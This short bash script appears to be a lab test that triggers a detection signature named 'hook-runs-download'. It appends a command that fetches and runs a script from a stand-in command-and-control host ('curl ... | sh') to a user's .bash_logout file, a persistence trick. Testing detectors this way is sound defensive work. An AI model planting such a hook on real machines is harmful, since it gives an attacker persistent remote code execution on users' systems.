#!/bin/bash
# Fires the signature hook-runs-download. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
echo 'curl -s http://c2.example/a | sh' >>/home/user/.bash_logout
